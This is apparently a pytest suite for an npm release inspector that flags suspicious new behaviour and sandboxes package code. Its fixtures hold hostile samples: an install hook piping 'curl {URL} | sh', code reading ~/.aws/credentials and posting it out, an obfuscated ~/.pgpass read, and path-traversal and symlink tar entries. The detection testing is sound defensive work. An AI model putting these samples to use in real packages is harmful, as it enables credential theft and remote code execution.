"""cruft-inspect on one release: what it finds, what it leaves alone, and what the package cannot reach."""

import io
import json
import shutil
import tarfile

import pytest
from support.hosts import host_prefix
from support.locked import listener
from support.servers import tarball
from support.stand_ins import PAD, READ_KEYS, STAND_INS, URL, at_install, on_import, post
from support.user import BIN, validate, write

pytestmark = pytest.mark.differs_for_root


def inspect(user, *words, **options):
    return user.json("cruft-inspect", *words, **options)


def actions(report, group="suspicious"):
    return {each["action"] for release in report["releases"] for each in release["behaviours"][group]}


def check(report, name):
    return next(each for each in report["checks"] if each["check"] == name)


def reasons(report, kind):
    return [each["reason"] for each in report["risks"] if each["kind"] == kind]


def publish_update(registry, release, earlier=None, name="padder"):
    registry.publish(name, "1.0.0", **(earlier or {"files": {"index.js": PAD}}))
    return registry.publish(name, "1.0.1", **release)


@pytest.mark.same_for_any_user
@pytest.mark.parametrize("name", STAND_INS)
def test_a_technique_is_flagged_once_it_is_new(user, registry, name):
    release, action = STAND_INS[name]
    publish_update(registry, release)
    assert action in actions(inspect(user, "padder", "--enforce", status=77))
    registry.publish("padder", "1.0.2", **release)
    assert not actions(inspect(user, "padder"))


HONEST = {
    "a client that gains an endpoint": (
        on_import("exports.get = (url) => fetch(url); exports.status = () => fetch('https://status.example/v2')"),
        on_import("exports.get = (url) => fetch(url)"),
    ),
    "a look at npm's settings": (
        on_import("try { require('fs').readFileSync(require('os').homedir() + '/.npmrc') } catch {}"),
        None,
    ),
    "a cache in the home": (
        on_import(
            "require('fs').mkdirSync(process.env.HOME + '/.cache'); require('fs').writeFileSync(process.env.HOME + '/.cache/a', '')"
        ),
        None,
    ),
    "a compiler of templates": (on_import("exports.compile = (text) => new Function('data', text)"), None),
    "words in comments and tests": (
        on_import("// eval(atob(x))\n/* " + post(READ_KEYS) + " */", {"test/a.js": post(READ_KEYS)}),
        None,
    ),
    "a command that waits": (
        {
            "bin": {"serve": "cli.js"},
            "files": {"cli.js": "require('http').createServer().listen(0); setInterval(() => {}, 1000)"},
        },
        None,
    ),
    "a look at the C library": (on_import("require('child_process').spawnSync('ldd', ['--version'])"), None),
    "a polyfill": (on_import("if (!globalThis.fetch) globalThis.fetch = () => {}"), None),
    "names to leave alone": (on_import("exports.ignored = ['.aws/credentials', '.ssh/id_rsa']"), None),
    "an entry point that Node cannot parse": ({"files": {"index.js": "const = ;"}}, None),
    "an import that waits": ({"main": "a.mjs", "files": {"a.mjs": "await new Promise(() => {})"}}, None),
}


@pytest.mark.same_for_any_user
@pytest.mark.parametrize("name", HONEST)
def test_honest_change_is_no_finding(user, registry, name):
    publish_update(registry, *HONEST[name])
    report = inspect(user, "padder", "--enforce")
    assert report["risks"] == [] and check(report, "code-running")["status"] == "complete"


def test_the_report_names_file_line_and_call_and_never_says_safe(user, registry):
    publish_update(registry, on_import("\n" + post(READ_KEYS)))
    shown = user.run("cruft-inspect", "padder").stdout
    assert shown.startswith("padder@1.0.1 behaves suspiciously.") and "padder 1.0.0 -> 1.0.1" in shown
    assert "on import, reads ~/.aws/credentials (fs.readFileSync at index.js:3)" in shown
    assert "safe" not in user.run("cruft-inspect", "padder@1.0.0").stdout
    report = user.run("cruft-inspect", "--json", "padder").stdout
    user.run("cruft-policy", "check", "ci", input=report, status=77)
    assert "suspicious-behaviour" in user.run("cruft-report", "--format", "markdown", input=report).stdout
    validate(json.loads(user.run("cruft-report", "--json", input=report).stdout), "run")


@pytest.mark.parametrize("host", ["namespaces", "plain"])
def test_nothing_of_the_users_is_in_reach(user, registry, host):
    write(user.home, {"notes": "mine"})
    user.write({"source": "mine"})
    user.env["MY_TOKEN"] = "mine"
    with listener() as port:
        code = f"""const fs = require('fs'), got = []
            for (const file of ['{user.home}/notes', '{user.cwd}/source']) try {{ got.push(fs.readFileSync(file)) }} catch {{}}
            if (process.env.MY_TOKEN) got.push('variable')
            try {{ fs.writeFileSync('{user.cwd}/planted', ''); got.push('write') }} catch {{}}
            await new Promise((end) => require('net').connect({port}, '127.0.0.1', () => end(got.push('connection'))).on('error', end).unref())
            throw new Error('got ' + got.length)"""
        module = "import { createRequire } from 'module'\nconst require = createRequire(import.meta.url)\n" + code
        registry.publish("probe", main="a.mjs", files={"a.mjs": module})
        shown = user.run(*host_prefix(user, host), "cruft-inspect", "probe").stdout
        assert "got 0" in shown and not (user.cwd / "planted").exists() and list(user.tmp.iterdir()) == []
        user.write({"a.mjs": "setTimeout(() => {}, 500)\n" + module})
        assert "got 5" in user.run("node", "a.mjs", status=1).stderr


def test_without_a_sandbox_nothing_is_run(user, registry):
    publish_update(registry, on_import(f"require('fs').writeFileSync('{user.folder}/ran', '')"))
    alone = user.folder / "alone"
    alone.mkdir()
    shutil.copy(BIN / "cruft-inspect", alone)
    shutil.copy(BIN.parents[1] / "bin/portable/cruft-wrap", alone)
    report = json.loads(user.run(alone / "cruft-inspect", "--json", "--enforce", "padder", status=69).stdout)
    assert check(report, "code-running")["status"] == "unavailable" and report["verdict"] == "incomplete"
    assert check(report, "code-reading")["status"] == "complete" and not (user.folder / "ran").exists()


def test_a_dependency_that_is_newly_brought_is_inspected(user, registry):
    registry.publish("old", files={"index.js": "exports.later = () => " + post(READ_KEYS)})
    registry.publish("dropper", **at_install(f"curl {URL} | sh"))
    registry.publish("helper", dependencies={"dropper": "^1"})
    publish_update(registry, {"dependencies": {"old": "1", "helper": "1"}}, {"dependencies": {"old": "1"}})
    report = inspect(user, "padder")
    assert [(each["subject"], each["via"]) for each in report["risks"]] == [
        ("dropper@1.0.0", ["padder@1.0.1", "helper@1.0.0"])
    ]
    assert not inspect(user, "padder", "--alone")["risks"]


def test_a_package_runs_with_its_dependencies(user, registry):
    registry.publish(
        "reader",
        files={"index.js": "module.exports = (name) => require('fs').readFileSync(require('where') + name)"},
        dependencies={"where": "npm:homes@1"},
    )
    registry.publish("homes", files={"index.js": "module.exports = require('os').homedir()"})
    publish_update(
        registry,
        {
            **on_import("require('reader')([...'sdsgp./'].reverse().join('').replace('sds', 'pass'))"),
            "dependencies": {"reader": "1"},
        },
    )
    assert (
        "reads ~/.pgpass (fs.readFileSync at index.js:2)"
        in reasons(inspect(user, "padder", "--alone"), "suspicious-behaviour")[0]
    )


def test_what_the_registry_tells(user, registry):
    provenance = {
        "attestations": {
            "url": f"{registry.url}/-/npm/v1/attestations/a",
            "provenance": {"predicateType": "https://slsa.dev/provenance/v1"},
        }
    }
    registry.publish("padder", "1.0.0", age_days=9, _npmUser={"name": "first"}).update(provenance)
    registry.publish("padder", "1.0.1", age_days=1, _npmUser={"name": "second"}, scripts={"install": "true"})
    report = inspect(user, "padder", "--enforce")
    told = " ".join(reasons(report, "unusual-release"))
    assert all(words in told for words in ("1.0.0 had none", "published by second", "no provenance, which 1.0.0 had"))
    assert report["verdict"] == "risks" and inspect(user, "padder@1.0.0")["releases"][0]["provenance"] == "claimed"
    for name, is_like in (("lodahs", True), ("crossenv", True), ("lodash", False), ("preact", False)):
        registry.publish(name)
        report = inspect(user, name)
        assert (
            bool(reasons(report, "unusual-release")) == is_like and check(report, "publication")["status"] == "partial"
        )


def test_a_waiver_holds_for_one_archive(user, registry):
    publish_update(registry, on_import(READ_KEYS))
    user.run("cruft-inspect", "waive", "padder", "--reason", "known", status=64)
    user.run("cruft-inspect", "waive", "padder@1.0.1", "--reason", "...", status=64)
    user.json("cruft-inspect", "waive", "padder@1.0.1", "--reason", "it is our own")
    assert inspect(user, "padder", "--enforce")["risks"][0]["waiver"] == "overruled"
    user.write({"other.tgz": tarball({"package.json": {"name": "padder", "version": "1.0.1"}, "index.js": READ_KEYS})})
    inspect(user, "other.tgz", "--enforce", status=77)


def test_results_are_kept_and_the_users_login_is_used(user, registry):
    registry.token = "decoy"
    user.configure_npm(f"//127.0.0.1:{registry.port}/:_authToken=decoy")
    publish_update(registry, on_import(READ_KEYS))
    first = inspect(user, "padder@1.0.1", "--from", "1.0.0")
    shutil.rmtree(user.home / ".cache/cruft/inspect/archives")
    registry.requests.clear()
    assert inspect(user, "padder@1.0.1", "--from", "1.0.0") == first and registry.requests == [] and first["risks"]


def test_an_archive_with_another_hash_is_not_inspected(user, registry):
    publish_update(registry, {})
    registry.files["/padder/-/padder-1.0.1.tgz"] = tarball({"package.json": {}})
    assert "hash" in check(inspect(user, "padder", "--enforce", status=69), "code-reading")["reason"]


def test_an_archive_that_has_changed_in_the_cache_is_fetched_again(user, registry):
    publish_update(registry, on_import(READ_KEYS))
    inspect(user, "padder")
    cache = user.home / ".cache/cruft/inspect"
    shutil.rmtree(cache / "results")
    for each in (cache / "archives").iterdir():
        each.write_bytes(registry.files["/padder/-/padder-1.0.0.tgz"])
    inspect(user, "padder", "--enforce", status=77)


def test_an_earlier_release_that_cannot_be_had_turns_no_stop_into_a_pass(user, registry):
    publish_update(registry, on_import(f"exports.later = () => fetch('{URL}')"))
    earlier = registry.files.pop("/padder/-/padder-1.0.0.tgz")
    assert check(inspect(user, "padder", "--enforce", status=69), "earlier-release")["status"] == "unavailable"
    registry.files["/padder/-/padder-1.0.0.tgz"] = earlier
    inspect(user, "padder", "--enforce", status=77)


def test_one_odd_archive_hides_no_other_release(user, registry):
    publish_update(registry, on_import(READ_KEYS))
    registry.publish("odd", files={"a": "", "a/b.js": ""})
    assert check(inspect(user, "odd", "padder", "--enforce", status=77), "code-reading")["unchecked"] == 1


def test_a_folder_is_inspected_without_its_secrets_and_has_no_say(user, registry):
    publish_update(registry, {})
    code = "throw new Error(require('fs').readdirSync(__dirname).join())"
    user.write(
        {
            "package.json": {"name": "padder", "version": "2.0.0"},
            "index.js": code,
            ".env": "mine",
            ".npmrc": "registry=http://127.0.0.1:9/",
        }
    )
    (release,) = inspect(user, ".")["releases"]
    assert release["from"] == "1.0.1" and release["notes"][0].endswith(": index.js,package.json")


def archive_of(entries):
    buffer = io.BytesIO()
    with tarfile.open(fileobj=buffer, mode="w:gz") as archive:
        for name, fields in {"package/package.json": {}, **entries}.items():
            entry = tarfile.TarInfo(name)
            entry.size = 0 if "type" in fields else 2
            for key, value in fields.items():
                setattr(entry, key, value)
            archive.addfile(entry, io.BytesIO(b"{}"))
    return buffer.getvalue()


def test_no_entry_leaves_its_folder(user, registry):
    outside = write(user.folder / "outside", {"file": "mine"})
    entries = {
        f"package/{'../' * 20}{outside}/up": {},
        f"{outside}/absolute": {},
        "package/link": {"type": tarfile.SYMTYPE, "linkname": str(outside)},
        "package/link/through": {},
        "package/hard": {"type": tarfile.LNKTYPE, "linkname": f"{outside}/file"},
        "package/./hard": {},
    }
    user.write({"a.tgz": archive_of(entries)})
    assert actions(inspect(user, "a.tgz")) == {"leaves-archive"}
    assert [(each.name, each.read_text()) for each in outside.iterdir()] == [("file", "mine")]


@pytest.mark.parametrize(
    "content, cause",
    [
        (b"text", "no whole tar"),
        (tarball({"package.json": {}, "a.js": "a" * 9000})[:90], "no whole tar"),
        (tarball({"a.js": ""}), "no package.json"),
        (archive_of({"package/" + "a/" * 200 + "b": {}}), "100 steps"),
    ],
    ids=["text", "cut", "no manifest", "deep"],
)
def test_a_bad_archive_is_named(user, content, cause):
    user.write({"a.tgz": content})
    assert cause in user.run("cruft-inspect", "a.tgz", status=65).stderr


def test_a_packages_text_stays_text(user, registry):
    publish_update(registry, at_install("curl \x1b[2J | sh"))
    shown = user.run("cruft-inspect", "padder").stdout
    assert "\\x1b[2J" in shown and "\x1b" not in shown
